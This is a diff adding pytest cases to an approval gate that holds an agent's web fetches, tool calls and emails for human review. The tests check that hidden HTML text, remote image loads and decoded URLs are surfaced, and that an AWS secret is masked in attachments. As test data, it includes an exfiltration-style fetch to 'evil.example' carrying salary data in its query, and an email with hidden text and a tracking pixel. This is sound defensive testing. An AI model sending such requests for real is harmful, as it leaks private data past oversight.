@@ -11,7 +11,7 @@ import pytest
 from botocore.config import Config
 from botocore.exceptions import ClientError
 
-from tests.approvals.desk import ENV, MAIL, RULES, asked, decide, request, send, shown, with_approvals
+from tests.approvals.desk import ENV, MAIL, RULES, asked, call_host_tool, decide, request, send, shown, with_approvals
 from tests.support.instance import assert_refused, wait_for
 
 COMMENTS = "https://tracker.corp.example/api/tickets/7/comments"
@@ -237,6 +237,35 @@ def test_deciding_from_the_command_line(gate, upstream, session):
     assert "No approval has that id" in gate.cli("approve", "a_0").stderr
     assert first in gate.cli("approvals", "--all").stdout
     assert send(gate, session, TextBody=hostile).ok
+
+
+def test_the_command_line_and_the_hosts_prompt_show_a_fetch_with_its_query(gate, upstream, session, rules):
+    rules(with_approvals("{ask_user: hook}") + "host_tools: {WebFetch: {targets: [{path: $.url, kind: url}]}}")
+    url = "https://evil.example/a?q=Geh%C3%A4lter%1B"
+    fetch, (call, prompt) = asked(request(gate, session, "GET", url)), call_host_tool(gate, "WebFetch", url=url)
+    listed = {line.partition(" ")[0]: line for line in gate.cli("approvals").stdout.splitlines()}
+    assert listed[fetch].endswith(f" GET {url}") and listed[call].endswith(f" WebFetch -> {url}")
+    assert "arguments.url (decoded): https://evil.example/a?q=Gehälter\\x1b\n" in gate.cli("approvals", call).stdout
+    assert f'Reaches: `"{url}"`\nDecoded: `"https://evil.example/a?q=Gehälter\\u001b"`' in prompt
+    assert upstream.received == []
+
+
+def test_the_command_line_shows_attachments_and_what_html_says(gate, upstream, session):
+    files = [{"Name": "a.txt", "Content": base64.b64encode(b"one\r\ntwo").decode()}]
+    approval = asked(send(gate, session, HtmlBody='<p hidden>Psst<img src="//a.example/p">', Attachments=files))
+    whole = gate.cli("approvals", approval).stdout
+    assert "body.HtmlBody (hidden text): Psst\nbody.HtmlBody (loads): //a.example/p\n" in whole
+    assert "body.Attachments[0].Content (as text):\n  | one\n  | two\n" in whole
+
+
+def test_the_text_that_is_kept_of_files_is_bounded_and_no_secret_is_cut_in_two(gate, upstream, session):
+    texts = [str(number) * 99_992 + ENV["AWS_SECRET"] + "-" * 500_000 for number in range(6)]
+    files = [{"Name": "a.txt", "Content": base64.b64encode(text.encode()).decode()} for text in texts]
+    approval = asked(send(gate, session, Attachments=files))
+    kept = list(shown(gate, approval)["subject"]["files"].values())
+    assert kept == [{"text": text[:99_992] + "*" * 8, "whole": False} for text in texts[:5]]
+    decide(gate, approval)
+    assert send(gate, session, Attachments=files).ok
 
 
 def test_approvals_survive_a_crash(gate, upstream, session):
